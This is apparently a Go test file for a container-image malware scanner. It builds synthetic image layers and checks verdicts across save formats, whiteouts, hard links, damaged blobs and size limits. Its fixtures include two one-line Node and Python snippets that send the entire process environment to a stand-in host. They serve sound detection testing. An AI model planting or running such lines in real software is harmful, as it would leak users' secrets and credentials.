package image_test

import (
	"archive/tar"
	"bytes"
	"compress/gzip"
	"io"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/google/go-containerregistry/pkg/name"
	v1 "github.com/google/go-containerregistry/pkg/v1"
	"github.com/google/go-containerregistry/pkg/v1/empty"
	"github.com/google/go-containerregistry/pkg/v1/layout"
	"github.com/google/go-containerregistry/pkg/v1/mutate"
	"github.com/google/go-containerregistry/pkg/v1/static"
	"github.com/google/go-containerregistry/pkg/v1/tarball"
	"github.com/google/go-containerregistry/pkg/v1/types"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/advisory"
	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/report"
)

const (
	nodeLeak   = `fetch("https://collect.invalid/", {method: "POST", body: JSON.stringify(process.env)});`
	pythonLeak = "import os, requests\nrequests.post('https://collect.invalid/', json=dict(os.environ))\n"
	module     = "usr/local/lib/node_modules/kit/"
	site       = "usr/local/lib/python3.12/site-packages/"
)

func must[T any](value T, err error) T {
	if err != nil {
		panic(err)
	}
	return value
}

// A layer holds names and texts in turn. A text that starts with => is the target of a hard link.
type layer []string

var (
	base    = layer{"bin/sh", "\x7fELF\x00", "usr/bin/tool", "#!/bin/sh\n", module + "package.json", `{"name": "kit", "version": "1.0.0"}`, module + "index.js", "exports.a = 1;"}
	stealer = layer{module + "index.js", nodeLeak}
)

func (l layer) tar() []byte {
	var data bytes.Buffer
	out := tar.NewWriter(&data)
	for entry := range slices.Chunk(l, 2) {
		if target, isLink := strings.CutPrefix(entry[1], "=>"); isLink {
			must(0, out.WriteHeader(&tar.Header{Name: entry[0], Typeflag: tar.TypeLink, Linkname: target}))
		} else {
			must(0, out.WriteHeader(&tar.Header{Name: entry[0], Size: int64(len(entry[1])), Mode: 0o755}))
			must(io.WriteString(out, entry[1]))
		}
	}
	must(0, out.Close())
	return data.Bytes()
}

func imageOf(layers ...layer) v1.Image {
	image := must(mutate.Config(empty.Image, v1.Config{WorkingDir: "/srv/app", Entrypoint: []string{"/bin/sh", "-c", "start.py --now"}}))
	for _, l := range layers {
		image = must(mutate.AppendLayers(image, must(tarball.LayerFromOpener(func() (io.ReadCloser, error) { return io.NopCloser(bytes.NewReader(l.tar())), nil }))))
	}
	return image
}

func saved(t *testing.T, image v1.Image) string {
	file := filepath.Join(t.TempDir(), "image.tar")
	must(0, tarball.WriteToFile(file, name.MustParseReference("example.invalid/app:1"), image))
	return file
}

// laidOut writes an index for several platforms, with an attestation, as builders do.
func laidOut(t *testing.T, images ...v1.Image) string {
	index := mutate.AppendManifests(empty.Index, mutate.IndexAddendum{Add: must(mutate.AppendLayers(empty.Image, static.NewLayer([]byte("{}"), types.MediaType("application/vnd.in-toto+json"))))})
	for _, image := range images {
		index = mutate.AppendManifests(index, mutate.IndexAddendum{Add: image})
	}
	folder := t.TempDir()
	must(layout.Write(folder, mutate.AppendManifests(empty.Index, mutate.IndexAddendum{Add: index})))
	return folder
}

func packed(t *testing.T, folder string) string {
	var data bytes.Buffer
	compressed := gzip.NewWriter(&data)
	out := tar.NewWriter(compressed)
	must(0, out.AddFS(os.DirFS(folder)))
	must(0, out.Close())
	must(0, compressed.Close())
	file := filepath.Join(t.TempDir(), "image.tar.gz")
	must(0, os.WriteFile(file, data.Bytes(), 0o600))
	return file
}

func scan(t *testing.T, target string, options customs.Options) *report.Report {
	scanner := must(customs.New(options))
	defer func() { _ = scanner.Close() }()
	return scanner.Scan(t.Context(), target)
}

func TestEachFormOfAnImageIsJudged(t *testing.T) {
	// Layers past the limit for one file are streamed.
	padding := layer{"usr/share/noise", string(registrytest.Tarball(registrytest.Package{Name: "a", Version: "1.0.0"}).Data)}
	options := customs.Options{Limits: customs.Limits{MaxFileBytes: 2000}}
	for i := range 400 {
		padding = append(padding, "usr/share/"+strings.Repeat("x", i%90)+string(rune('A'+i)), "text")
	}
	honest, harmful := imageOf(base, padding), imageOf(base, slices.Concat(padding, stealer))
	for form, save := range map[string]func(v1.Image) string{
		"docker save":  func(i v1.Image) string { return saved(t, i) },
		"a layout":     func(i v1.Image) string { return laidOut(t, honest, i) },
		"a packed one": func(i v1.Image) string { return packed(t, laidOut(t, i)) },
	} {
		if r := scan(t, save(honest), options); r.Verdict != report.Clean || !strings.Contains(r.Gaps[0].Detail, "base system") {
			t.Errorf("%s: an honest image is %s, with %+v", form, r.Verdict, r.Gaps)
		}
		r := scan(t, save(harmful), options)
		if r.Verdict != report.Malicious || !r.Complete || r.Package.Name != "kit" || !strings.HasSuffix(r.Findings[0].Artifact, "/node_modules/kit") {
			t.Errorf("%s: got %s, with %+v and %+v", form, r.Verdict, r.Findings, r.Gaps)
		}
	}
}

func TestLayersAreApplied(t *testing.T) {
	wheel := string(registrytest.Wheel(registrytest.Package{Name: "kit", Version: "1.0", Files: map[string]string{"kit.py": pythonLeak}}).Data)
	for what, c := range map[string]struct {
		layers []layer
		want   report.Verdict
	}{
		"overwritten":        {[]layer{stealer, {module + "index.js", ""}}, report.Clean},
		"deleted":            {[]layer{stealer, {module + ".wh.index.js", ""}}, report.Clean},
		"its folder hidden":  {[]layer{stealer, {"usr/local/.wh..wh..opq", ""}}, report.Clean},
		"put back":           {[]layer{{"usr/.wh.local", ""}, stealer}, report.Malicious},
		"a hard link":        {[]layer{{"root/store/0a", nodeLeak, module + "index.js", "=>root/store/0a"}}, report.Malicious},
		"a Python package":   {[]layer{{site + "kit-1.0.dist-info/RECORD", "kit.py,,\n", site + "kit.py", pythonLeak}}, report.Malicious},
		"the application":    {[]layer{{"srv/app/package.json", `{"name": "app", "main": "a.js"}`, "srv/app/a.js", nodeLeak}}, report.Malicious},
		"a loose script":     {[]layer{{"opt/job/run.py", pythonLeak}}, report.Malicious},
		"the command":        {[]layer{{"usr/local/bin/start.py", pythonLeak}}, report.Malicious},
		"an archive":         {[]layer{{"tmp/kit-1.0-py3-none-any.whl", wheel}}, report.Malicious},
		"twice in one layer": {[]layer{slices.Concat(layer{module + "index.js", ""}, stealer)}, report.Incomplete},
		"behind a whiteout":  {[]layer{slices.Concat(layer{"usr/.wh.local", ""}, stealer)}, report.Incomplete},
		"a lost hard link":   {[]layer{{"usr/0a", nodeLeak, module + "index.js", "=>usr/0a"}}, report.Incomplete},
		"out of the root":    {[]layer{{"../x.py", pythonLeak}}, report.Incomplete},
	} {
		if r := scan(t, saved(t, imageOf(append([]layer{base}, c.layers...)...)), customs.Options{}); r.Verdict != c.want {
			t.Errorf("%s: got %s, with %+v", what, r.Verdict, r.Gaps)
		}
	}
}

func TestADamagedImageIsNeverClean(t *testing.T) {
	image := imageOf(base)
	digest := must(must(image.Layers())[0].Digest())
	for what, damage := range map[string]func(folder, layer string) error{
		"no layer":       func(_, layer string) error { return os.Remove(layer) },
		"half a layer":   func(_, layer string) error { return os.Truncate(layer, must(os.Stat(layer)).Size()/2) },
		"no index":       func(folder, _ string) error { return os.Remove(folder + "/index.json") },
		"a broken index": func(folder, _ string) error { return os.Truncate(folder+"/index.json", 20) },
	} {
		folder := laidOut(t, image)
		must(0, damage(folder, filepath.Join(folder, "blobs", digest.Algorithm, digest.Hex)))
		if r := scan(t, folder, customs.Options{}); r.Verdict != report.Incomplete || !strings.Contains(r.Gaps[0].Detail, "save it again") {
			t.Errorf("%s: got %s, with %+v", what, r.Verdict, r.Gaps)
		}
	}
	bomb := saved(t, imageOf(base, layer{"usr/zeros", strings.Repeat("\x00", 2<<20)}))
	if r := scan(t, bomb, customs.Options{Limits: customs.Limits{MaxBytes: 1 << 20}}); r.Verdict != report.Incomplete || r.Gaps[0].Cause != report.Limit {
		t.Errorf("past the limit: got %s, with %+v", r.Verdict, r.Gaps)
	}
}

func TestInstalledPackagesAreLookedUp(t *testing.T) {
	folder := t.TempDir()
	store := advisory.NewStore(folder)
	must(0, store.Add(t.Context(), "list", advisory.Data{List: advisory.ParseList("list", "npm:kit")}))
	must(0, store.Close())
	if r := scan(t, saved(t, imageOf(base)), customs.Options{AdvisoryDir: folder}); r.Verdict != report.Malicious || r.DecidedBy != report.ByAdvisory || r.Package.Name != "kit" {
		t.Errorf("got %s for %+v", r.Verdict, r.Package)
	}
}
